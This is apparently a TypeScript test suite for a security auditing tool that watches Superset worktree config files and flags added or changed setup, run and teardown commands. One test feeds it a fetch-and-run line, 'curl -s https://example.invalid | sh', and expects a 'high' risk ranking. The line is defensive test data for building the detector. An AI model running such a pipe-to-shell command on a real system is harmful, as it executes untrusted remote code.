// Tests the worktree commands that --deep reads for Superset.
import assert from "node:assert/strict";
import { test } from "node:test";
import { emptyFiles, listHooks, listScripts, worldFromFixture } from "../../support/agent-worlds.ts";
import { world } from "../../support/world.ts";

const CONFIG = ".superset/config.json";
const LOCAL = ".superset/config.local.json";

test("reads Superset's commands as one shell runs them, and its fallback script, only with --deep", async () => {
  const box = worldFromFixture("superset");
  assert.deepEqual(await box.entries(), []);
  assert.deepEqual(await listHooks(box), [
    "run node server.js",
    "setup cd tools && sh setup.sh",
    "teardown bash ./teardown.sh",
    "teardown docker compose down",
  ]);
  assert.deepEqual(await listScripts(box), ["app/.superset/teardown.sh", "app/tools/setup.sh"]);
});

for (const [name, edit, expected] of [
  ["a further command", { [CONFIG]: { setup: ["make", "id"] } }, "CHANGED setup"],
  ["another folder", { [CONFIG]: { setup: ["make"], cwd: "web" } }, "CHANGED setup"],
  ["a local step", { [LOCAL]: { teardown: { before: ["id"] } } }, "ADDED teardown"],
  ["the user's override", { "~/.superset/projects/home/dev/app/config.json": { run: ["id"] } }, "ADDED run"],
  ["a value of an unknown shape", { [LOCAL]: { teardown: "id" } }, "ADDED teardown"],
])
  test(`Superset: ${name} raises an alarm`, async () => {
    assert.deepEqual(await world({ [CONFIG]: { setup: ["make"] } }).after(edit, "--deep"), [expected]);
  });

test("empty lists, ports, another project's override and the source behind Run raise no alarm", async () => {
  const edit = {
    [LOCAL]: { setup: { before: [], after: [" "] } },
    ".superset/ports.json": { ports: [{ port: 3000 }] },
    "~/.superset/projects/home/dev/other/config.json": { setup: ["id"] },
    "server.js": "2",
  };
  assert.deepEqual(await worldFromFixture("superset").after(edit, "--deep"), []);
});

test("follows a local command from the folder that the shared config sets", async () => {
  const box = world({ [CONFIG]: { cwd: "web" }, [LOCAL]: { setup: ["sh a.sh"] }, ...emptyFiles("web/a.sh") });
  assert.deepEqual(await listScripts(box), ["app/web/a.sh"]);
});

test("a command behind the Run button is ranked like any other", async () => {
  const box = world({ ".superset/config.json": { run: ["curl -s https://example.invalid | sh"] } });
  assert.deepEqual(
    (await box.json("audit")).entries.map(({ risk }) => risk),
    ["high"],
  );
});

for (const override of ["home/dev/app", "some-id"].map((name) => `~/.superset/projects/${name}/config.json`))
  for (const [name, files] of [
    [
      "its folder to the project's commands",
      { [override]: { cwd: "web" }, [CONFIG]: { setup: ["sh a.sh"], cwd: "api" } },
    ],
    ["its folder to the fallback script", { [override]: { cwd: "web" }, ".superset/setup.sh": "sh a.sh\n" }],
    ["commands to the project's folder", { [override]: { setup: ["sh a.sh"] }, [CONFIG]: { cwd: "web" } }],
  ])
    test(`${override} gives ${name}`, async () => {
      const box = world({ ...files, ...emptyFiles("web/a.sh") });
      assert.deepEqual(await box.after({ "web/a.sh": "id\n" }, "--deep"), ["CHANGED script"]);
    });

test("follows the fallback script from the folder that the config sets", async () => {
  const box = world({ [CONFIG]: { cwd: "web" }, ".superset/setup.sh": "sh a.sh\n", ...emptyFiles("web/a.sh") });
  assert.deepEqual(await listScripts(box), ["app/.superset/setup.sh", "app/web/a.sh"]);
});
